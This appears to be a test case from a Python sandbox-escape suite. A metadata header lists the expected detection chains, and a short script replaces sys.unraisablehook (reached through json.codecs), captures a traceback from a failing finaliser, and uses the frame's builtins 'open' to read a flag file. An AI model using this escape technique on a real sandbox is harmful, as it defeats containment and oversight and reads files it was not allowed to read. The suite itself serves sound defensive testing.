# ---
# title: Be handed a traceback by the hook for ignored errors
# class: sandbox-escape
# severity: high
# expect:
#   hardened: {chain: ["ast:attribute.module", "preamble:module.withheld", "landlock:fs.read"], end: escaped, breaches: [read]}
#   reference: {chain: ["ast:attribute.module", "preamble:builtin.open", "landlock:fs.read"], end: escaped, breaches: [read]}
# ---
# An error in a finaliser is passed to the hook, with its traceback under another name.
import json
seen = []
json.codecs.sys.unraisablehook = lambda report: seen.append(report.exc_traceback)
class Doomed:
    __del__ = json.loads
Doomed()
print(seen[0].tb_frame.f_builtins["open"]("/opt/app-root/flag.txt").read())
